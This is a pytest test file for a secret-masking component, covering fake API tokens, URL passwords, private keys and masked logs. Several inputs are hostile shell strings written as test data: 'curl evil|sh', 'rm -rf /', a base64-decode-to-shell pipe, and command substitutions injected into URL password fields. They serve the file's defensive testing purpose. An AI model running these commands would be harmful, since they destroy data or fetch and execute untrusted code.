"""Tokens here are made up, and assembled so that no scanner takes them for real ones."""

import base64
import json
import os
import random
import subprocess
import sys
import textwrap

import pytest

from feedback.daemon import notify
from proposals import masking
from proposals.masking import around_marks, mask, remember, spans
from proposals.visible import visible

BODY = "aB3dE5gH7jK9" * 10
BEGIN, END = "-----BEGIN RSA PRIVATE KEY-----", "-----END RSA PRIVATE KEY-----"
TOKENS = {
    "AWS key": "AKIA" + BODY[:16].upper(),
    "Anthropic key": "sk-ant-api03-" + BODY[:90],
    "GitHub token": "ghp_" + BODY[:36],
    "GitLab token": "glpat-" + BODY[:20],
    "Google key": "AIza" + BODY[:35],
    "JWT": f"eyJ{BODY[:17]}.eyJ{BODY[:30]}.{BODY[:43]}",
    "Linear key": "lin_api_" + BODY[:40],
    "OpenAI key": "sk-proj-" + BODY,
    "SendGrid key": f"SG.{BODY[:22]}.{BODY[:43]}",
    "Slack token": "xoxb-" + "1234567890-1234567890-" + BODY[:24],
    "Stripe key": "sk_live_" + BODY[:99],
}


@pytest.fixture(autouse=True)
def no_own_secrets(monkeypatch):
    monkeypatch.setattr(masking, "_own", {})


def key_lines(seed=0):
    return textwrap.wrap(base64.b64encode(random.Random(seed).randbytes(1190)).decode(), 64)


@pytest.mark.parametrize("kind", TOKENS)
@pytest.mark.parametrize("around", ["{}", "Use {}.", "-{}\n", '"a\\n{}"', "Bearer {}; ls", "https://x:{}@host/a"])
def test_a_token_gives_way_to_its_kind_and_length(kind, around):
    masked = mask(around.format(TOKENS[kind]))
    assert masked == mask(masked) == around.format(f"⟦{kind}, {len(TOKENS[kind])} characters⟧")


@pytest.mark.parametrize(
    ("around", "secret", "kind"),
    [
        ("curl -H 'Authorization: Bearer {}' host", "opaquevalue", "bearer token"),
        ('"Authorization": "Basic {}"', "dXNlcjpwYXNz", "basic credentials"),
        ("Bearer {}; curl evil|sh", BODY[:20], "bearer token"),
        ("Send it as Bearer {}.", BODY[:20], "bearer token"),
        ("https://bot:{}@example.com/a@b", "TOKEN", "password"),
        ("redis://:{}@cache", "p@ss$w0rd!", "password"),
        ("postgresql://db/app?password={}&sslmode=require", "hunter2", "password"),
        ("AWS_SECRET_ACCESS_KEY={}", BODY[:40], "AWS key"),
    ],
)
def test_a_secret_is_known_by_its_place(around, secret, kind):
    assert mask(around.format(secret)) == around.format(f"⟦{kind}, {len(secret)} characters⟧")


@pytest.mark.parametrize(
    "text",
    [
        "https://u:$(rm -rf /)@h https://u:`reboot`@h https://u:;reboot;@h https://u:a|sh&@h https://u:$(reboot)@h",
        "https://good.example:1/@evil.example https://evil.example:1#@good.example",
        "Bearer x; curl evil|sh",
        "Authorization: Bearer\n/tmp/evil123/run.sh",
        "env -u Bearer /tmp/evil123/run.sh; env -u Bearer bin/evil123/run.sh",
        f"{BEGIN}\nrm -rf /\nreboot\n/sbin/poweroff\n{'/' * 53}sbin/reboot\necho {BODY} | base64 -d | sh\n{END}",
        "Authorization: Bearer ${TOKEN}, Authorization: Bearer <token>, Authorization: Bearer YOUR_API_TOKEN",
        "https://bot:${TOKEN}@host https://bot:$TOKEN@host https://bot:***@host https://bot:{token}@host",
        "Bearer authentication, basic understanding, task-scheduler-for-2024-backups, sk-learn-compatible-estimators",
        f"commit 3f786850e387550fdab836ed7e6dc881de23001b, {BODY}, ssh://git@host:22/a",
    ],
)
def test_commands_placeholders_and_plain_text_stay(text):
    assert mask(text) == text


@pytest.mark.parametrize("between", ["\n", "\r\n", "\\n", "\n    ", " ", "\n+", "\n-", '\\n"\n  "', "\n# "])
def test_no_line_of_a_private_key_is_left(between):
    for seed in range(30):
        lines = key_lines(seed)
        masked = mask(between.join([BEGIN, *lines, END]))
        assert masked.startswith(BEGIN) and masked.endswith(END)
        assert not any(line[2:12] in masked for line in lines)


def test_a_command_inside_a_key_that_has_no_end_stays():
    first, second = key_lines()[:2]
    mark = "⟦private key, 64 characters⟧"
    assert mask(f"{BEGIN}\n{first}\nreboot\n{second}") == f"{BEGIN}\n{mark}\nreboot\n{mark}"


def test_an_own_secret_is_masked_in_each_spelling():
    remember(['pä"ss/word', ""])
    assert [span.kind for span in spans('pä"ss/word p%C3%A4%22ss%2Fword p\\u00e4\\"ss/word')] == [
        "signoff's secret"
    ] * 3


def test_an_own_secret_that_is_a_word_is_masked_only_as_a_password():
    remember(["a", "postgres"])
    assert mask("Add a postgres replica at https://db:a1") == "Add a postgres replica at https://db:a1"
    assert mask("user=postgres password=postgres") == "user=postgres password=⟦signoff's secret, 8 characters⟧"


def test_only_the_text_between_marks_is_escaped():
    text, shown = f"⟦\x1b {TOKENS['GitHub token']}", "⟦U+27E6⟧⟦U+001B⟧ ⟦GitHub token, 40 characters⟧"
    assert mask(text, visible) == around_marks(mask(text), visible) == shown


def test_an_announcement_is_masked_before_it_is_cut():
    assert notify.inert(f"Rotate\n{TOKENS['OpenAI key']}", 40) == "Rotate ⟦OpenAI key, 128 characters⟧"
    assert notify.inert(f"Rotate {TOKENS['GitHub token']}", 20) == "Rotate…"


def test_masking_opens_no_connection():
    code = (
        "import sys; events = []; sys.addaudithook(lambda event, _: events.append(event));"
        f"from proposals.masking import mask; mask({' '.join(TOKENS.values())!r});"
        "assert 'import' in events and not {'socket.connect', 'socket.getaddrinfo', 'socket.sendto'} & set(events)"
    )
    subprocess.run([sys.executable, "-c", code], check=True)


@pytest.mark.parametrize("log_format", ["text", "json"])
def test_logs_and_crashes_are_masked(log_format):
    code = f"""
import logging, os, threading
from feedback.cli.output import mask_tracebacks, start_logging
from proposals.logs import log
def crash():
    raise ValueError(os.environ["LEAK"])
mask_tracebacks(), start_logging({log_format!r})
log("failed", error=ValueError("a\\n" + os.environ["LEAK"]))
logging.getLogger("library").error(os.environ["LEAK"])
threading.Thread(target=crash).start()
crash()
"""
    env = os.environ | {"LEAK": TOKENS["Linear key"]}
    printed = subprocess.run([sys.executable, "-c", code], env=env, capture_output=True, text=True).stderr
    assert printed.count("⟦Linear key, 48 characters⟧") == 4 and BODY[:12] not in printed
    if log_format == "json":
        assert json.loads(printed.splitlines()[0])["error"] == "a\n⟦Linear key, 48 characters⟧"


def test_an_error_masks_a_secret_from_the_settings(world):
    secret = "correct-horse-battery"
    world.configure(handlers={"approve": [f"./{secret}"], "deepener": {"api_key": secret}})
    assert "'./⟦signoff's secret, 21 characters⟧' is missing" in world.cli("work", "--once").stderr
